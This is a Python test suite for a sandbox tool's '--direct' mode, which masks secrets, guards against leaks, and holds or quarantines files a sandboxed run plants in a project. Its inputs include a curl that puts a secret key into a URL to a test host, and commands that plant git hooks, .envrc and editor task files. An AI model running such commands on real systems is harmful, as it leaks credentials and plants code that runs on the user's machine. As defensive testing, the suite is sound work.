"""`--direct` binds the project: masks and read-only mounts at launch, and one sweep at exit."""

import json
import os
from pathlib import Path

import pytest

from faults import project_state
from harness import machine, wait_until
from projects import SECRET, Live, inside, make_repository, unmounted
from test_files import connect, listen
from test_fork_guards import PLANTS
from test_launch import doctor, replace_program


def direct(world, script, *flags, **options):
    return inside(world, script, "--direct", *flags, **options)


def held(world):
    lines = world.devbox("changes", "--json", check=True).stdout.splitlines()
    return {os.path.relpath(change["path"], world.project): change["profile"]
            for change in map(json.loads, lines)}


def kill(world, live):
    live.process.popen.kill()
    wait_until(lambda: not world.processes(), "every process to end")


def test_without_fuse_a_run_names_the_cause_and_both_remedies(world):
    assert doctor(world)["fuse"]["status"] == "ok"
    machine.bind(Path("/usr/bin/true"), Path("/dev/fuse"))

    result = world.devbox("run", "touch", "ran")

    assert result.returncode == 125 and not (world.project / "ran").exists()
    row = doctor(world)["fuse"]
    assert row["status"] == "failed" and "cannot open /dev/fuse" in row["detail"]
    assert row["detail"] in result.stderr and row["remedy"] in result.stderr
    assert "modprobe fuse" in row["remedy"] and "--direct" in row["remedy"]
    direct(world, "touch ran")
    assert (world.project / "ran").exists()


def test_the_project_is_the_hosts_own_file_system(world):
    kind = "stat -fc %T ."
    assert direct(world, kind).stdout == world.sh(kind).stdout != inside(world, kind).stdout


def test_a_project_needs_trust_to_ask_for_it(world):
    world.write(".devbox.json", '{"fs": {"race_free": false}}')
    assert "is not trusted" in world.devbox("run", "true").stderr
    world.policy({"fs": {"race_free": False}})
    assert inside(world, "stat -fc %T .").stdout == world.sh("stat -fc %T .").stdout


def test_secrets_are_masked_and_stay_out_of_git(world):
    make_repository(world, "echo fixture >test.key")
    world.policy({"fs": {"hide": ["private"]}})
    world.write("app/.env", f"PORT=3000\nKEY={SECRET}\n")
    world.write("private/notes", SECRET)
    data = world.write(world.home / "data/.env", f"KEY={SECRET}\n").parent
    world.sh(f"git remote add origin https://me:{SECRET}@example.com/repo.git")

    result = direct(world, f"""grep -rs {SECRET} . ~/data && exit 1; cat test.key app/.env
        ls private; (echo >app/.env) 2>/dev/null && exit 1; git add -A; git ls-files app""",
                    "--ro", data)

    lines = result.stdout.splitlines()
    assert (lines[0], lines[2], len(lines)) == ("fixture", "PORT=3000", 4)
    assert "had stand-ins for" in result.stderr and held(world) == {}
    assert SECRET in direct(world, "cat app/.env", "--reveal", ".env:KEY").stdout


def test_git_cannot_record_a_stand_in_even_without_its_usual_files(world):
    make_repository(world, "rm -r .git/info")
    world.write(".env", f"KEY={SECRET}\n")
    result = direct(world, "git add -A; git add -f .env || git ls-files")
    assert result.stdout == "file\n" and "which is masked" in result.stderr


def test_a_masked_value_arms_the_leak_guard(world):
    origin = world.https("a.test")
    world.write(".env", "KEY=Zq7Lm2XwRt5Yb8Nc3Vd6\n")
    direct(world, "curl -s https://a.test/Zq7Lm2XwRt5Yb8Nc3Vd6", "--allow", "a.test")
    assert [record["decision"] for record in world.logs()] == ["deny"]
    origin.assert_untouched()


def test_a_socket_of_the_host_is_masked(world):
    with listen(world.project / "a.sock"):
        assert "Error" in direct(world, connect(world.project / "a.sock"), check=False).stderr


def test_git_works_and_its_harmless_settings_stay(world):
    make_repository(world, "echo own >.envrc; touch -d 2001-01-01 .envrc")
    result = direct(world, """echo two >>file; git commit -qam second
        git remote add origin https://example.com/x.git; git clone -q --no-local . copy; rm -rf copy
        git worktree add -q linked; (echo planted >.envrc) 2>/dev/null && exit 1; true""")
    assert "held" not in result.stderr and "look" not in result.stderr
    assert world.sh("git remote; git -C linked log -1 --format=%s; cat .envrc").stdout == (
        "origin\nsecond\nown\n")
    assert os.listdir(project_state() / "ledgers") == []


@pytest.mark.parametrize("case", PLANTS)
def test_what_would_run_on_the_host_is_read_only_or_held_at_exit(world, case):
    on_host, script, path = PLANTS[case]
    make_repository(world)
    world.sh(on_host)

    result = direct(world, f"touch harmless; {script}", check=False)

    planted = world.project / path
    assert not planted.exists() or "PLANTED" not in planted.read_text()
    assert (world.project / "harmless").exists()
    assert result.returncode != 0 or "held in the sandbox" in result.stderr


def test_what_the_sweep_holds_can_be_seen_and_accepted(world):
    said = direct(world, "mkdir -p node_modules/x; echo a | tee .mcp.json node_modules/x/.envrc; "
                         "chmod 0 node_modules/x .mcp.json").stderr
    assert "held in the sandbox: .mcp.json, and 1 file in dependencies" in said
    assert world.sh("chmod 700 node_modules/x; find . -type f").stdout == ""
    world.devbox("changes", "accept", "node_modules", check=True)
    assert (world.project / "node_modules/x/.envrc").read_text() == "a\n"


def test_a_guarded_file_that_is_taken_from_under_its_mount_comes_back(world):
    own = world.write(".vscode/tasks.json", "own")
    direct(world, "mv .vscode away; mkdir v; echo planted >v/tasks.json; ln -s v .vscode")
    assert own.read_text() == "own" and not own.parent.is_symlink()


def test_what_cannot_be_checked_goes_to_the_quarantine(world):
    said = direct(world, """truncate -s 1T .mcp.json; mkfifo .envrc
        for i in {1..408}; do mkdir directory; cd directory; done; touch .envrc""").stderr
    assert said.count("to restore it: mv -T") == 3
    assert world.sh("find . ! -type d").stdout == ""


def test_the_users_own_deep_tree_is_masked_and_stays(world):
    world.sh(f"for i in $(seq 340); do mkdir directory; cd directory; done; echo K={SECRET} >.env")
    assert direct(world, "find . -name .env").stdout == ""
    assert world.sh("find . -name .env").stdout != ""


MOVES = {
    "out of a hidden path": "mv a b",
    "and something takes its place": "mv a b; ln -s /tmp a",
    "under a guarded name": "mv a .husky",
    "under a hooks path": "mv a h",
    "with the repository": "mv .git a/kept",
    "under an ordinary name": unmounted("os.rename('a/private', 'x', **project); "
                                        "os.rename('a/.env', 'y', **project)"),
    "onto a guarded name": unmounted("os.rename('a/.env', '.exrc', **project)"),
}


@pytest.mark.parametrize("move", MOVES)
def test_a_secret_that_is_moved_is_neither_lost_nor_shown_to_a_later_run(world, move):
    make_repository(world, "git config core.hooksPath h")
    world.policy({"fs": {"hide": ["a/private"]}})
    world.write("a/private/notes", SECRET)
    world.write("a/.env", f"KEY={SECRET}\n")
    world.sh(f"git remote add origin https://me:{SECRET}@example.com/repo.git")
    count = f"grep -rl {SECRET} . {world.home}/.local/state/devbox/projects/*/quarantine | wc -l"

    direct(world, MOVES[move])

    for flags in [], ["--direct"]:
        assert inside(world, f"grep -rs {SECRET} . || true", *flags).stdout == ""
    assert (world.project / "a/private/notes").read_text() == SECRET
    assert int(world.sh(count).stdout) >= 3


def test_a_secret_that_stays_masked_moves_with_its_directory(world):
    world.write("a/.env", f"KEY={SECRET}\n")
    direct(world, "mv a b")
    assert world.sh("find . -type f").stdout == "./b/.env\n"


def test_the_next_launch_sweeps_for_a_killed_run_on_that_runs_terms(world):
    own = world.write("fixed/.envrc", "own")
    data = world.write(world.home / "data/file", "").parent
    (world.project / "sub").mkdir()
    live = Live(world, "--direct", "--profile", "claude", "--ro", "fixed", "--rw", data)
    live.run("echo planted | tee sub/.envrc ~/data/.envrc; ln -s /etc ~/.claude/projects/*/.")
    kill(world, live)

    said = inside(world, "test ! -e sub/.envrc", "--ro", "sub").stderr

    assert said.count("held in the sandbox") == said.count("cut short, held in the sandbox") == 1
    assert own.exists() and os.listdir(data) == ["file"]
    assert list(held(world).values()) == ["claude"] * 3


def test_a_launch_that_fails_leaves_nothing_to_sweep(world):
    replace_program(world, "bwrap", "exit 1")
    assert world.devbox("run", "--direct", "true").returncode == 125
    assert os.listdir(project_state() / "ledgers") == []


@pytest.mark.parametrize("second_in", ["project", "linked"])
def test_what_one_run_has_planted_is_not_the_users_to_another(world, second_in):
    make_repository(world)
    world.sh("git worktree add -q ../linked")
    first = Live(world, "--direct")
    first.run("echo planted >.git/hooks/pre-commit; git config core.pager planted")
    second = world.start("devbox", "run", "--direct", "sh", "-c", "echo ready; cat",
                         cwd=world.home / second_in)
    second.wait_for("ready")

    first.end()
    assert second.wait() == 0

    assert world.sh("grep -rl planted .git || git -C ../linked status -sb").stdout == "## linked\n"


def test_a_fork_of_the_project_lies_on_the_view_all_the_same(world):
    world.write(".env", f"KEY={SECRET}\n")
    result = direct(world, "echo A=1 >>.env; cat .env; touch made", "--fork-project")
    assert "A=1" in result.stdout and SECRET not in result.stdout
    assert os.listdir(world.project) == [".env"]
